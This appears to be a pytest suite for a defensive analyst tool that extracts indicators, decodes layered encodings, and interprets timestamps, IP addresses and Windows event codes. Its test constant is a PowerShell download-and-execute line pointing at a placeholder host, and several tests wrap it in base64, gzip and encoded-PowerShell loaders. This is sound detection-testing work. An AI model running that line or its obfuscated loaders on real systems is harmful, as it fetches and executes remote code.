import base64
import gzip
import hashlib
import json
import zlib

import pytest

from casework.records.settings import AnalystSettings

SCRIPT = "iwr http://203.0.113.9/a.ps1 | iex"


def _base64(data):
    return base64.b64encode(data).decode()


async def _rows(desk, tool, **arguments):
    call = await desk.call(tool, **arguments)
    assert call.status == "ok", call.error
    return [json.loads(line) for line in desk.output(call).splitlines()]


@pytest.mark.slow
async def test_indicators_are_the_same_from_a_text_a_file_and_evidence(desk, work):
    text = 'setup.py\n{"a": "x\\nhxxp://Evil[.]example/a\\n"}\r\n203.0.113.9 and 203[.]0[.]113[.]9\n'
    (work / "notes").write_bytes(text.encode("utf-16"))
    evidence = await desk.call("files__read", path="notes")
    for source in ({"text": text}, {"path": "notes"}, {"id": evidence.id}):
        assert [tuple(row.values()) for row in await _rows(desk, "decode__indicators", **source)] == [
            ("ip", "203.0.113.9", 2, 3, "203[.]0[.]113[.]9"),
            ("url", "http://evil.example/a", 1, 2, "hxxp://evil[.]example/a"),
            ("domain", "evil.example", 1, 2, "evil[.]example"),
        ]


@pytest.mark.slow
async def test_extraction_says_what_it_looked_through_and_needs_one_source(desk, work):
    call = await desk.call("decode__indicators", text="nothing\nhere")
    assert (call.status, call.summary) == ("empty", "0 different indicators in 2 lines.")
    (work / "packed").write_bytes(gzip.compress(b"203.0.113.9" * 9))
    assert (await desk.call("decode__indicators", path="packed")).partial
    for arguments in ({}, {"text": "a", "id": "E1"}):
        assert "exactly one" in (await desk.call("decode__indicators", **arguments)).error


async def test_each_encoding_is_recognised_and_nothing_is_run(desk, work):
    plain = SCRIPT.encode()
    encoded = {
        _base64(plain): "base64",
        base64.encodebytes(plain * 2).decode().rstrip("=\n"): "base64",
        _base64(SCRIPT.encode("utf-16-le")): "base64, UTF-16",
        f"powershell.exe -NoP –eNc '{_base64(SCRIPT.encode('utf-16-le'))}'": "encoded PowerShell",
        f"echo {_base64(plain)} | base64 -d > ran": "base64",
        f"FromBase64String('{_base64(zlib.compress(plain, wbits=-15))}')": "base64, deflate",
        plain.hex(): "hex",
        plain.hex(" "): "hex",
        "run('" + "".join(f"\\x{byte:02x}" for byte in plain) + "')": "hex",
        SCRIPT.replace(" ", "%20").replace("/", "%2F"): "URL encoding",
    }
    for text, steps in encoded.items():
        output = desk.output(await desk.call("decode__text", text=text)).decode()
        assert output.startswith(f"[layer 1: {steps}]\n{SCRIPT}"), text
    assert list(work.iterdir()) == []


async def test_layers_are_shown_from_the_outside_in(desk):
    loader = f"iex (gunzip ([Convert]::FromBase64String('{_base64(gzip.compress(SCRIPT.encode()))}')))"
    call = await desk.call("decode__text", text=f"powershell -e {_base64(loader.encode('utf-16-le'))}")
    assert desk.output(call).decode().splitlines() == [
        "[layer 1: encoded PowerShell]",
        loader,
        "[layer 1.1: base64, gzip or zlib]",
        SCRIPT,
    ]


async def test_bytes_that_are_no_text_are_described_and_hidden_characters_are_escaped(desk):
    program = b"MZ\x90\x00" + bytes(range(200))
    output = desk.output(await desk.call("decode__text", text=_base64(program))).decode()
    assert f"204 bytes of application/x-msdownload, SHA-256 {hashlib.sha256(program).hexdigest()}" in output
    assert "a⟨U+202E⟩b" in desk.output(await desk.call("decode__text", text="a%E2%80%AEb")).decode()


async def test_decoding_stops_at_its_limits_and_invents_nothing(desk):
    text = SCRIPT
    for _ in range(12):
        text = _base64(text.encode())
    deep = await desk.call("decode__text", text=text)
    assert (deep.partial, deep.counts) == (True, (10,))
    assert "limit of 1.0 MB" in (await desk.call("decode__text", text=_base64(gzip.compress(bytes(10**7))))).error
    for plain in ("Get-ADComputerServiceAccount -Identity Administrator", "echo %DATE% %CD% 100%", "Administrator"):
        assert (await desk.call("decode__text", text=plain)).status == "empty", plain
    assert (await desk.call("decode__text", text="xyz", encoding="hex")).error == "The text is not valid hex."
    assert desk.output(await desk.call("decode__text", text="aGk=", encoding="base64")).endswith(b"\nhi\n")


async def test_each_clock_gives_the_same_instant(desk):
    spellings = {
        "1773037200": "Unix seconds",
        "1773037200000": "Unix milliseconds",
        "1773037200000000": "Unix microseconds",
        "1773037200000000000": "Unix nanoseconds",
        "13417510800000000": "WebKit (Chrome)",
        hex(134175108000000000): "Windows FILETIME",
        "2026-03-09T11:50:00+05:30": "a time with its zone",
    }
    for text, clock in spellings.items():
        first = (await _rows(desk, "decode__time", text=text))[0]
        assert first == {"read_as": clock, "utc": "2026-03-09T06:20:00Z", "unix": 1773037200}


async def test_a_time_that_could_be_several_is_not_guessed(desk):
    rows = await _rows(desk, "decode__time", text="134175108001234560")
    assert [(row["read_as"], row["utc"][:4]) for row in rows] == [
        ("Windows FILETIME", "2026"),
        ("Unix nanoseconds", "1974"),
    ]
    assert rows[0]["utc"].endswith(":00.123456Z")
    for text, said in {"0": "never", "2026-03-09 07:20": "no time zone", "03/09/2026 06:20 UTC": "could be"}.items():
        assert said in (await desk.call("decode__time", text=text)).error
    desk.workspace.preferences.update(analyst=AnalystSettings(time_zone="Europe/Berlin"))
    (row,) = await _rows(desk, "decode__time", text="2026-03-09 07:20")
    assert (row["utc"], "assumed" in row["read_as"]) == ("2026-03-09T06:20:00Z", True)


async def test_addresses_are_classified_and_the_analysts_own_are_known_only_once_listed(desk):
    classes = {
        "172.31.0.1:22": "private",
        "fd00::1": "private",
        "::ffff:10.0.0.1": "private",
        "[::1]:80": "loopback",
        "169.254.0.9": "link-local",
        "100.127.0.1": "carrier-grade NAT",
        "203[.]0[.]113[.]9": "documentation",
        "239.1.1.1": "multicast",
        "240.0.0.1": "reserved",
        "172.32.0.1": "public",
    }
    rows = await _rows(desk, "decode__address", addresses=", ".join(classes))
    assert [(row["class"], row["own"]) for row in rows] == [(each, None) for each in classes.values()]
    desk.workspace.preferences.update(analyst=AnalystSettings(address_ranges=("10.0.0.0/24",)))
    rows = await _rows(desk, "decode__address", addresses="::ffff:10.0.0.1 10.0.1.1")
    assert [row["own"] for row in rows] == [True, False]
    assert "not an IP address" in (await desk.call("decode__address", addresses="10.0.0.256")).error


async def test_a_windows_code_gets_each_meaning_or_is_said_to_be_unknown(desk):
    assert [row["source"] for row in await _rows(desk, "decode__windows", code="13")] == ["System", "Sysmon"]
    for arguments, said in [
        ({"code": "4625"}, "logon failed"),
        ({"code": "10", "kind": "logon_type"}, "Remote Desktop"),
        ({"code": "0xc000006a"}, "password was wrong"),
        ({"code": "-1073741724", "kind": "status"}, "no such user"),
    ]:
        assert said in (await _rows(desk, "decode__windows", **arguments))[0]["meaning"]
    unknown = await desk.call("decode__windows", code="31337")
    assert (unknown.status, "unknown" in unknown.summary) == ("empty", True)
